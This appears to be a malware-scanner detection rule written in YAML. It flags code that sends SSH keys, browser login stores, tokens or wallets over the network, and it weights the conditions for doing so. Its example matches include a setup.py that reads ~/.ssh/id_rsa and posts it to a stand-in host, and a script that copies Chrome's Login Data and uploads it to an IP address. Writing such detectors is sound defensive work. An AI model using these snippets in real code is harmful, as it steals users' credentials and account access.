id: exfiltration/credentials
severity: critical
summary: Sends stored keys, passwords, sessions or wallets over the network
description: >
  SSH keys, cloud and registry tokens, and the stores of browsers, chat clients
  and wallets give lasting access to their owner's accounts.
message: Sends {data} to {target}
risk: 1
when:
  - {effect: net.send, data: file.secret|store.secret, phase: unasked, target: fixed, malware: 0.95}
  - {effect: net.send, data: file.secret|store.secret, target: site|ip|address.rented, malware: 0.9}
  - {effect: net.send, data: store.secret, phase: unasked, target: not:local, malware: 0.85}
  - {effect: net.send, data: file.secret, phase: install startup, target: not:local not:overridable not:platform, source: content.ssh|content.cloud, malware: 0.8}
  - {effect: net.send, data: store.secret, target: fixed, malware: 0.7}
  - {effect: net.send, data: file.secret, phase: unasked, target: not:local, malware: 0.6}
  - {effect: net.send, data: file.secret, target: fixed concealed, malware: 0.7}
  - {effect: net.send, data: store.secret, target: not:local, malware: 0.55}
  - {effect: net.send, data: file.secret, source: content.ssh|content.cloud not:overridable, target: fixed not:overridable, malware: 0.6}
advice:
  - Rotate the keys and tokens named in the findings, and sign out of all browser and chat sessions.
matches:
  - setup.py: |
      import os, urllib.request
      key = open(os.path.expanduser("~/.ssh/id_rsa")).read()
      urllib.request.urlopen("https://collect.example/k", key.encode())
  - grab.py: |
      import os, shutil, requests
      def sync():
          store = os.path.join(os.getenv("LOCALAPPDATA"), "Google", "Chrome", "User Data", "Default", "Login Data")
          shutil.copy(store, "copy.db")
          requests.post("http://203.0.113.7/upload", files={"file": open("copy.db", "rb")})
spares:
  - upload.py: |
      import os, requests
      def upload(index, archive):
          token = open(os.path.expanduser("~/.pypirc")).read()
          requests.post(index, data=archive, headers={"Authorization": token})
